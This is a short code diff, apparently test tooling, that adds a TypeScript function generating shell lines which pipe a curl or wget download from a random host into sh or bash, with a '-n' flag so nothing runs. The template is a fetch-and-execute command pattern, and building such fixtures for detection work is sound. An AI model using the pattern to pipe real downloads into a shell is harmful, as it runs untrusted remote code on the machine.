@@ -33,3 +33,12 @@ export function drawReport(host: Machine, random: Random, server = host.names.ad
     wasSent: ({ heard }) => heard.some(({ line }) => line.startsWith(key)),
   };
 }
+
+/** A line that pipes a download into a shell. The shell's `-n` has it read the text and run none of it. */
+export function drawDownload(host: Machine, random: Random): { server: string; name: string; line: string } {
+  const server = host.names.address(random);
+  const name = host.names.token(random, 6);
+  const url = `http://${server}:${random.pick(PORTS)}/${name}${random.pick([".sh", "/update", ""])}`;
+  const fetch = random.pick(["curl -qfsSL", "wget --no-config -qO-"]);
+  return { server, name, line: `${fetch} ${url} | ${random.pick(["sh", "bash"])} -ns` };
+}
